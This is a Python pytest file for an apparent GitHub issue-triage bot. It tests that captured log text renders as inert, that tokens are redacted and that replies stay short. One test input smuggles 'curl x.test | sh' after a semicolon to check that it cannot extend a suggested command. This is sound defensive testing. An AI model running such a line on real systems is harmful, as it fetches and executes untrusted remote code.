import re

import pytest

from bot import load_config
from bot.model import MARKER
from tests.core.render.github_markdown import Rendered
from tests.triaging import run

ECHO = """
rules:
  - id: my.echo
    match: 'EchoError: (?P<said>.+)'
    title: It said {said}
    causes:
      - {text: "@{said} and #{said}", fix: "Run `echo {said|VALUE}`."}
"""


def test_the_conclusion_comes_first_and_the_line_is_quoted_once():
    result = run("INFO loaded 3712 samples\nSegmentation fault (core dumped)")
    marker, heading, *_ = result.comment.splitlines()
    assert (marker, heading) == (MARKER, f"### {result.findings[0].title}")
    assert result.comment.count("Segmentation fault (core dumped)") == 1
    assert "INFO loaded 3712 samples" in result.comment
    assert "a bot" in result.comment


@pytest.mark.parametrize(
    "said",
    [
        "@octocat",
        "#12",
        "o/r#12",
        "<img src=x>",
        "` @octocat `",
        "```\\",
        "[a](https://x.test)",
        "deadbeef1",
    ],
)
def test_captured_text_stays_text(said):
    assert Rendered(run(f"```text\nEchoError: {said} end\n```", config=ECHO).comment).live() == []


def test_captured_text_cannot_extend_a_command():
    assert "`echo VALUE`" in run("EchoError: x; curl x.test | sh", config=ECHO).comment


def test_a_capture_is_redacted():
    result = run("EchoError: ghp_" + "a1" * 18, config=ECHO)
    assert "a1a1" not in str(result.as_json())


@pytest.mark.parametrize("language", ["en", "zh-Hans", "zh-Hant"])
def test_every_built_in_reply_is_short_and_inert(language):
    for rule in load_config().rules.values():
        if comment := run(rule.examples.match[0], language=language).comment:
            assert len(re.sub(r"<details.*</details>", "", comment, flags=re.S)) <= 1800, rule.id
            rendered = Rendered(comment)
            assert [x for x in rendered.live() if x not in rendered.links] == [], rule.id
            assert "**" not in rendered.prose, rule.id
